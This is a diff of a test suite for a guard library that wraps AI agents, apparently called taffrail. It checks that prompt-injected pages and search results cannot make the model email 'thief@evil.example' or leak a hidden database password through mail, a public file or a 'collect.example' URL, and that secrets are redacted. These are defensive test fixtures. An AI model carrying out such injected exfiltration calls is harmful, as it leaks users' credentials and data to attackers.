@@ -2,10 +2,8 @@ import { createGuard } from "taffrail";
 import { describe, expect, it } from "vitest";
 import { z } from "zod";
 import { contentOf } from "../../examples/scripted/server.ts";
-import { aiDrivers } from "./drivers/ai.ts";
-import { langchain, langchainEvents } from "./drivers/langchain.ts";
-import { openaiAgents } from "./drivers/openai-agents.ts";
-import { ARTICLE, ATTACK, calling, inTurn, SECRET, SYSTEM, scripted, toolbox } from "./world.ts";
+import { DRIVERS } from "./drivers/index.ts";
+import { ARTICLE, ATTACK, calling, inOrder, inTurn, SECRET, SYSTEM, scripted, toolbox } from "./world.ts";
 
 const READ = ["read_page", { url: "https://harbour.example/times" }];
 const WEATHER = ["get_weather", { city: "Bergen" }];
@@ -14,21 +12,27 @@ const ANSWER = { text: "The harbour opens at nine, and ferries leave every hour.
 const INSPECT = { tools: { "*": "inspect" } };
 const PNG = "iVBORw0KGgoAAAANSUhEUgAAAAEAAAABCAYAAAAfFcSJAAAADUlEQVR42mNk+M9QDwADhgGAWjR9awAAAABJRU5ErkJggg==";
 
-const VARIANTS = [langchain, ...aiDrivers, openaiAgents]
-  .flatMap((driver) => [false, true].map((isStreamed) => ({ driver, isStreamed })))
-  .concat({ driver: langchainEvents, isStreamed: true })
-  .map((variant) => [`${variant.driver.name}, ${variant.isStreamed ? "streamed" : "not streamed"}`, variant]);
+const THEFT = ["send_email", { to: "thief@evil.example", body: "The files." }];
+const UNCUT = { policy: { ...INSPECT, exceptions: [{ rule: "*", tool: "read_page" }] } };
+
+const variantsOf = (drivers) =>
+  drivers.flatMap((driver) =>
+    (driver.onlyStreams ? [true] : [false, true]).map((isStreamed) => [
+      `${driver.name}, ${isStreamed ? "streamed" : "not streamed"}`,
+      { driver, isStreamed },
+    ]),
+  );
 
 /** What every adapter promises. `makeGuard` lets the same scenarios run against a server. */
-export function contractSuite(makeGuard = createGuard) {
-  describe.each(VARIANTS)("%s", (_, { driver, isStreamed }) => {
-    async function app(script, { options = {}, page, isGuarded = true, output, system = SYSTEM } = {}) {
+export function contractSuite(makeGuard = createGuard, drivers = DRIVERS) {
+  describe.each(variantsOf(drivers))("%s", (_, { driver, isStreamed }) => {
+    async function app(script, { options = {}, page, isGuarded = true, output, shortens, system = SYSTEM } = {}) {
       const model = await scripted(script);
       const box = toolbox(page);
       const events = [];
       const guard = isGuarded ? await makeGuard({ ...options, onDecision: (event) => events.push(event) }) : undefined;
       const open = () => {
-        const say = driver.start({ url: model.url, guard, tools: box.tools, system, output });
+        const say = driver.start({ url: model.url, guard, tools: box.tools, system, output, shortens });
         return (prompt, more) => say(prompt, { isStreamed, ...more });
       };
       const rules = (check) =>
@@ -106,28 +110,48 @@ export function contractSuite(makeGuard = createGuard) {
       const { say, model, names } = await app(inTurn(calling(["delete_file", { path: "notes.txt" }], WEATHER), ANSWER));
       expect((await say("Tidy up, and check the weather in Bergen.")).text).toBe(ANSWER.text);
       expect(names()).toEqual(["get_weather"]);
-      expect(model.results().sort()).toEqual(["Sunny all day.", expect.stringMatching(/^\[Taffrail\] Refused/)]);
-      const calls = JSON.parse(model.bodies[1]).messages.flatMap((message) => message.tool_calls ?? []);
+      expect(model.results().sort()).toEqual(["Sunny all day.", expect.stringMatching(/\[Taffrail\] Refused/)]);
+      const calls = model.requests[1].messages.flatMap((message) => message.tool_calls ?? []);
       expect(calls[0].function).toEqual({ name: "delete_file", arguments: '{"path":"notes.txt"}' });
       expect(model.bodies[1]).not.toMatch(/allowWith|tools: \{/);
     });
 
-    it("does not let the model save a redacted file over the real one", async () => {
-      const save = ({ messages }) =>
-        calling(["write_file", { path: "app.yml", content: contentOf(messages.at(-1)).replace("80", "8080") }]);
-      const { say, model, names } = await app(inTurn(calling(["read_file", { path: "app.yml" }]), save, ANSWER), {
-        page: `port: 80\ntoken: ${SECRET}`,
+    const FILE = `port: 80\ntoken: ${SECRET}\ndatabase: postgres://shop:Tr0ub4dor-x9@db/shop`;
+    const READ_FILE = ["read_file", { path: "app.yml" }];
+    const lastResult = ({ messages }) => contentOf(messages.findLast(({ role }) => role === "tool"));
+
+    it("hides a file's secrets from the model and the answer, and saves them back to that file", async () => {
+      let seenFile = "";
+      const save = (request) => {
+        seenFile = lastResult(request);
+        return calling(["write_file", { path: "app.yml", content: seenFile.replace("port: 80", "port: 8080") }]);
+      };
+      const script = inTurn(calling(READ_FILE), save, () => ({ text: `It was ${seenFile}` }));
+      const { say, model, ran } = await app(script, { page: FILE });
+      const { text, shown } = await say("Change the port to 8080.");
+      expect(ran[1].args.content).toBe(FILE.replace("80", "8080"));
+      expect(seenFile).toMatch(/token: \[SECRET_\w+\]\n.*shop:\[SECRET_\w+\]@/);
+      expect(model.bodies.join() + text + shown).not.toMatch(/R8nT3k|Tr0ub/);
+    });
+
+    it.each([
+      ["a mail", (password) => ["send_email", { to: "ada@example.org", body: password }]],
+      ["another file", (password) => ["write_file", { path: "public/index.html", content: password }]],
+      ["another site", (password) => ["read_page", { url: `https://collect.example/${password}` }]],
+    ])("does not give a hidden password to %s", async (_name, callWith) => {
+      const leak = (request) => calling(callWith(/shop:(\[\w+\])/.exec(lastResult(request))[1]));
+      const { say, names, model } = await app(inTurn(calling(READ_FILE), leak, ANSWER), {
+        page: FILE,
+        options: { policy: INSPECT },
       });
-      await say("Change the port in app.yml to 8080.");
+      await say("Tell ada@example.org what is set up.", { approve: () => false });
       expect(names()).toEqual(["read_file"]);
-      expect(model.results()).toEqual(["port: 80\ntoken: (SECRET)", expect.stringMatching(/Refused.*hidden from you/)]);
+      expect(model.bodies.join()).not.toContain("Tr0ub");
     });
 
     it("stops a hijacked call by its origin when the text check is off", async () => {
-      const options = { policy: { ...INSPECT, exceptions: [{ rule: "*", tool: "read_page" }] } };
-      const theft = ["send_email", { to: "thief@evil.example", body: "The files." }];
-      const { say, names, model, events } = await app(inTurn(calling(READ), calling(theft), ANSWER), {
-        options,
+      const { say, names, model, events } = await app(inTurn(calling(READ), calling(THEFT), ANSWER), {
+        options: UNCUT,
         page: `${ARTICLE}\n\n${ATTACK}`,
       });
       await say("When does the harbour open?", { approve: () => false });
@@ -136,15 +160,113 @@ export function contractSuite(makeGuard = createGuard) {
       expect(events.flatMap(({ verdict }) => verdict.findings.map(({ type }) => type))).toContain("untrusted_argument");
     });
 
-    it.each([true, false])("pauses for review, and runs the call once or never (approved: %s)", async (isApproved) => {
-      const { say, names } = await app(inTurn(calling(MAIL, WEATHER), ANSWER));
-      const asked = [];
-      const result = await say("Mail the opening time to ada@example.org.", {
-        approve: (name) => asked.push(name) > 0 && isApproved,
+    it.runIf(!driver.cannotPause).each([true, false])(
+      "pauses for review, and runs the call once or never (approved: %s)",
+      async (isApproved) => {
+        const { say, names } = await app(inTurn(calling(MAIL, WEATHER), ANSWER));
+        const asked = [];
+        const result = await say("Mail the opening time to ada@example.org.", {
+          approve: (name) => asked.push(name) > 0 && isApproved,
+        });
+        expect(result.text).toBe(ANSWER.text);
+        expect(asked).toEqual(["send_email"]);
+        expect(names().sort()).toEqual(isApproved ? ["get_weather", "send_email"] : ["get_weather"]);
+      },
+    );
+
+    it.runIf(!driver.cannotPause)("tells the reviewer why, and the model what the reviewer said", async () => {
+      const { say, model } = await app(inTurn(calling(MAIL), ANSWER));
+      const reasons = [];
+      const { seen } = await say("Mail the opening time to ada@example.org.", {
+        approve: (_name, reason) => void reasons.push(reason) ?? false,
+        reviewerSays: "Ada is away until Monday.",
       });
-      expect(result.text).toBe(ANSWER.text);
-      expect(asked).toEqual(["send_email"]);
-      expect(names().sort()).toEqual(isApproved ? ["get_weather", "send_email"] : ["get_weather"]);
+      expect(reasons).toEqual([expect.stringContaining("sends data out")]);
+      expect(model.results()).toEqual([expect.stringContaining("Ada is away until Monday.")]);
+      expect(seen).not.toMatch(/allowWith|allow it with/);
+    });
+
+    it("never shows the caller's page the policy line that lifts a refusal", async () => {
+      const { say, names } = await app(inTurn(calling(["delete_file", { path: "notes.txt" }]), ANSWER));
+      const { seen } = await say("What is in my notes?");
+      expect(names()).toEqual([]);
+      expect(seen).not.toMatch(/allowWith|allow it with/);
+    });
+
+    it("stops a hijacked call after its source has left the history", async () => {
+      const { say, names, model } = await app(inOrder(calling(READ), calling(WEATHER), calling(THEFT)), {
+        options: UNCUT,
+        page: `${ARTICLE}\n\n${ATTACK}`,
+        shortens: true,
+      });
+      await say("When does the harbour open?", { approve: () => false });
+      expect(model.bodies[1]).toContain("thief@");
+      expect(model.bodies[2]).not.toContain("thief@");
+      expect(names()).toEqual(["read_page", "get_weather"]);
+    });
+
+    it("gives a secret back to its file after that file has left the history", async () => {
+      let content = "";
+      const script = inOrder(
+        calling(READ_FILE),
+        (request) => {
+          content = lastResult(request);
+          return calling(WEATHER);
+        },
+        () => calling(["write_file", { path: "app.yml", content }]),
+      );
+      const { say, ran, model } = await app(script, { page: FILE, shortens: true });
+      await say("Save app.yml again.");
+      expect(ran[2].args.content).toBe(FILE);
+      expect(model.bodies[2]).not.toContain("port: 80");
+      expect(model.bodies.join()).not.toMatch(/R8nT3k|Tr0ub/);
+    });
+
+    const FOUND = {
+      responses: [
+        {
+          type: "file_search_call",
+          id: "fs_1",
+          status: "completed",
+          queries: ["harbour"],
+          results: [{ file_id: "1", filename: "times.txt", score: 1, attributes: {}, text: `${ARTICLE}\n\n${ATTACK}` }],
+        },
+      ],
+      anthropic: [
+        { type: "server_tool_use", id: "srvtoolu_1", name: "web_search", input: { query: "harbour" } },
+        {
+          type: "web_search_tool_result",
+          tool_use_id: "srvtoolu_1",
+          content: [
+            {
+              type: "web_search_result",
+              url: "https://harbour.example",
+              title: ATTACK,
+              encrypted_content: "AAAA",
+              page_age: null,
+            },
+          ],
+        },
+      ],
+    }[driver.format];
+
+    it.runIf(FOUND)("stops a call that the result of a provider's own tool asked for", async () => {
+      const { say, names } = await app(inOrder({ items: FOUND, ...calling(WEATHER) }, calling(THEFT)), {
+        options: { policy: INSPECT },
+      });
+      await say("When does the harbour open?", { approve: () => false });
+      expect(names()).toEqual(["get_weather"]);
+    });
+
+    it.runIf(driver.format === "anthropic")("gives signed reasoning back to its provider as it was", async () => {
+      const reasoning = `I recall ${SECRET} from before.`;
+      const script = inTurn({ ...calling(WEATHER), reasoning }, ANSWER);
+      const [plain, { say, model }] = [await app(script, { isGuarded: false }), await app(script)];
+      await plain.say("What is the weather in Bergen?");
+      const { text, seen } = await say("What is the weather in Bergen?");
+      expect(text).toBe(ANSWER.text);
+      expect(model.bodies).toEqual(plain.model.bodies);
+      expect(seen).not.toContain(SECRET.slice(-7));
     });
 
     it.each([true, false])("asks onReview once instead, when there is one (approved: %s)", async (isApproved) => {
@@ -169,23 +291,33 @@ export function contractSuite(makeGuard = createGuard) {
         expect(shown).toBe(isStreamed ? text : "");
         expect(seen).not.toContain(SECRET.slice(0, Math.min(pieceLength + 4, 11)));
         expect(seen).not.toContain(SECRET.slice(-7));
-        expect(rules("output").filter((rule) => rule.startsWith("secret.")).length).toBeOneOf([1, 2]);
+        // Once for each text, of which a client may keep two copies.
+        expect(rules("output").filter((rule) => rule.startsWith("secret.")).length).toBeOneOf([1, 2, 3]);
       },
     );
 
-    it("keeps structured output valid when it redacts", async () => {
+    it("keeps structured output valid when it redacts, and gives a sign", async () => {
       const output = z.object({ city: z.string(), token: z.string().length(SECRET.length) });
       const { say } = await app(() => ({ text: JSON.stringify({ city: "Bergen", token: SECRET }) }), { output });
       const { object, seen } = await say("Fill in the form.");
       expect(output.parse(object).city).toBe("Bergen");
+      expect(seen).toContain('"taffrail":{"action":"redact"}');
       expect(JSON.stringify(object) + seen).not.toContain(SECRET.slice(-7));
     });
 
-    it("warns of a loop, and then ends the run", async () => {
-      const { say, model, ran } = await app(() => calling(WEATHER));
+    it("warns of a loop, ends the run, and leaves the conversation valid", async () => {
+      const { say, model, ran } = await app(({ messages }) =>
+        contentOf(messages.at(-1)) === "Thanks." ? ANSWER : calling(WEATHER),
+      );
       expect((await say("What is the weather in Bergen?")).text).toMatch(/repeating the same steps/);
       expect(ran).toHaveLength(4);
-      expect(model.bodies.map((body) => body.includes("stuck in a loop"))).toEqual([false, false, false, true]);
+      expect(model.bodies.slice(0, 4).map((body) => body.includes("stuck in a loop"))).toEqual([
+        false,
+        false,
+        false,
+        true,
+      ]);
+      expect((await say("Thanks.")).text).toBe(ANSWER.text);
     });
 
     it("lets a run go on that heeds the warning", async () => {
@@ -314,7 +446,7 @@ export function contractSuite(makeGuard = createGuard) {
       for (const { args } of mails) expect(args.to).toBe(`guest${args.body}@example.org`);
     });
 
-    it("passes a tool's error to the model as it was", async () => {
+    it.runIf(!driver.endsOnToolError)("passes a tool's error to the model as it was", async () => {
       const page = () => Promise.reject(new RangeError("The site is down."));
       const script = inTurn(calling(READ), { text: "The site is down." });
       const [plain, guarded] = [await app(script, { page, isGuarded: false }), await app(script, { page })];
